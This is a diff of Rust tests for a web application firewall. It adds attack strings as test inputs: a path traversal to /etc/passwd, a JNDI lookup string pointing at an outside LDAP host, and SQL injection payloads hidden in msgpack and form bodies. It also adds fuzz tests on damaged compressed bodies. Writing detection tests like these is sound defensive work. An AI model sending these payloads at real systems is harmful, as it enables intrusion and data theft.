@@ -230,6 +230,7 @@ fn a_pages_query_is_not_held_against_its_scripts() {
     for attack in [
         "/etc/hosts",
         "https://example.com/../../etc/passwd",
+        "https://example.com/?/../../../../etc/passwd",
         "https://example.com/?s=1%27+or+1%3D1--",
     ] {
         assert!(!from(&plain, attack), "{attack}");
@@ -240,6 +241,11 @@ fn a_pages_query_is_not_held_against_its_scripts() {
     assert!(from(
         &tuned,
         &format!("https://example.com/search?s={script}&page=2")
+    ));
+    let open = Waf::new(r#"{"exclusions": [{"rule": "attacks", "field": "query:s"}]}"#);
+    assert!(!from(
+        &open,
+        "https://example.com/?s=${jndi:ldap://example.org/a}"
     ));
     for other in [
         "example.com/other?s=",
@@ -306,4 +312,60 @@ fn shadow_mode_records_all_that_would_block() {
         shadow.findings().len() < 30,
         "repeats in an array are left out"
     );
+}
+
+#[test]
+fn an_unusual_type_hides_no_injection() {
+    let waf = Waf::new("{}");
+    for (kind, body) in [
+        ("application/json-rpc; charset=utf-16", &b"[\x001\0]\0"[..]),
+        (
+            "application/x-www-form-urlencoded+zip",
+            b"a=\x01&id=1%27+or+1%3D1--",
+        ),
+        ("application/msgpack", b"\x81\xa2id\xc4\x0c1' or 1=1--\xff"),
+        ("application/msgpack", b"\x81\xa2id\xc7\x0b\x011' or 1=1--"),
+    ] {
+        assert_ne!(
+            waf.judge("/", &[("content-type", kind)], body),
+            [],
+            "{kind}"
+        );
+    }
+}
+
+#[test]
+fn no_damage_to_a_coding_or_to_binary_json_makes_the_engine_panic() {
+    let waf = Waf::new("{}");
+    let text = Vec::from_iter(
+        noise(1, 3000)
+            .iter()
+            .map(|byte| b"an ordinary text"[usize::from(byte % 16)]),
+    );
+    let packed =
+        ruzstd::encoding::compress_to_vec(&text[..], ruzstd::encoding::CompressionLevel::Fastest);
+    for (header, sound) in [
+        (("content-encoding", "zstd"), packed),
+        (("content-encoding", "snappy"), snappy(&text)),
+        (("content-encoding", "aws-chunked"), aws_chunked(HARMLESS)),
+        (
+            ("content-type", "application/msgpack"),
+            b"\x82\xa1n\xcd\x01\x00\xa1q\x92\xc4\x02ab\x80".into(),
+        ),
+        (
+            ("content-type", "application/cbor"),
+            b"\xbf\x61n\xc1\x19\x01\x00\x61q\x7f\x61a\xff\xff".into(),
+        ),
+    ] {
+        let headers = [(":method", "PUT"), header];
+        assert_eq!(waf.judge("/", &headers, &sound), [], "{header:?}");
+        let refused = (0..300).filter(|&seed| {
+            let mut body = sound.clone();
+            for change in noise(seed, 6).chunks(2) {
+                body[usize::from(change[0]) % sound.len()] = change[1];
+            }
+            !waf.judge("/", &headers, &body).is_empty()
+        });
+        assert_ne!(refused.count(), 0, "{header:?}");
+    }
 }
